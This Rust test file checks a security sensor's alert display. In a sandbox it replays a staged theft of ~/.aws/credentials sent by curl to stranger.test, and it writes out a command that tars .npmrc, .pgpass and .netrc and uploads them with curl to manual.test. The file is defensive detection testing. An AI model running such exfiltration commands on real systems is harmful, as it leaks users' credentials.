//! `alerts show`.

use std::os::unix::process::ExitStatusExt;

use super::{STAGED_THEFT, assert_in_order, id_of, lines, say};
use crate::support::{Background, Sandbox, USER, assert_holds, list, pause, succeed, text};

/// The command that stands beside a title.
fn command<'a>(shown: &'a str, title: &str) -> &'a str {
    let line = shown.lines().find_map(|line| line.trim_start().strip_prefix(title));
    line.unwrap_or_else(|| panic!("no `{title}` in:\n{shown}")).trim()
}

#[test]
fn an_alert_is_explained_and_its_commands_work_as_they_are_printed() {
    let mut sandbox = Sandbox::new();
    sandbox.state = sandbox.path("it's a state");
    sandbox.learn_routine();
    let staging = sandbox.play(&STAGED_THEFT[..3]);
    let plan = sandbox.plan(&[STAGED_THEFT[3], STAGED_THEFT[4], &pause("sent")]);
    let mut run =
        Background::start(sandbox.sensor("run").args(["--user", USER, "--", "scripted", &plan]));
    sandbox.await_pause("sent");
    let running = lines(&sandbox, "sessions").remove(0);

    let (shown, alert) =
        (say(&sandbox, "alerts show latest"), lines(&sandbox, "alerts show latest").remove(0));
    println!("{shown}");
    let earlier = format!("of session {}: ", &id_of(&staging)[..12]);
    let chain = [
        "chain    ~/.aws/credentials",
        &earlier,
        "cat read",
        "/.aws/credentials\n",
        "wrote",
        "/a\n",
        "gzip read",
        "/a\n",
        "wrote",
        "/b\n",
        "curl read",
        "/logs.gz\n",
        "curl connected to stranger.test (203.0.113.9:80)",
    ];
    assert_in_order(&shown, &chain);
    assert_in_order(
        &shown,
        &["still running", "tree ", "scripted", "└─ ", "curl -s --data-binary"],
    );
    assert_in_order(
        &shown,
        &[
            "usually  curl sends ~/.git-credentials to",
            "it reaches model.test:443",
            "packages.test:80",
        ],
    );
    for signal in list(&alert, "signals") {
        let figures = format!(
            "{:.2} against a threshold of {:.2}",
            signal["value"].as_f64().unwrap(),
            signal["threshold"].as_f64().unwrap()
        );
        assert_holds(
            shown.lines().find(|line| line.contains(text(signal, "name"))).unwrap(),
            &[&figures],
        );
    }

    let obey = |line: &str| succeed(sandbox.as_root("sh").args(["-c", line])).stdout;
    assert_holds(
        &obey(command(&shown, "stop it")),
        &["killed", &text(&running, "session_id")[..12]],
    );
    let status = run.0.wait().unwrap();
    assert_eq!(
        status.signal().map(|signal_number| signal_number + 128).or(status.code()),
        Some(137)
    );
    obey(command(&shown, "accept"));
    let accepted = say(&sandbox, "alerts show latest");
    assert!(accepted.contains("accept --undo") && !accepted.contains("stop it"), "{accepted}");
    assert_holds(&obey(command(&shown, "see more")), &["killed", "accepted"]);
    assert_eq!(
        lines(&sandbox, "alerts list --since 1h --session latest"),
        lines(&sandbox, "alerts show latest")
    );
    assert_eq!(say(&sandbox, "alerts list --until 1h"), "no alerts\n");

    // Secrets that travel together are told of once from where they meet.
    let packing = "tar cf $TMPDIR/all -C ~ .npmrc .pgpass .netrc";
    sandbox.play(&[packing, "curl -sT $TMPDIR/all http://manual.test/"]);
    let packed = say(&sandbox, "alerts show latest");
    assert_eq!(
        [
            packed.matches("tar read").count(),
            packed.matches("as above").count(),
            packed.matches("curl read").count()
        ],
        [3, 2, 1],
        "{packed}"
    );

    // With the trail gone, the alert's own evidence is left.
    sandbox.database().execute("DELETE FROM sessions", []).unwrap();
    assert_in_order(
        &say(&sandbox, "alerts show latest"),
        &["could not be traced", "curl read", "curl connected"],
    );
}
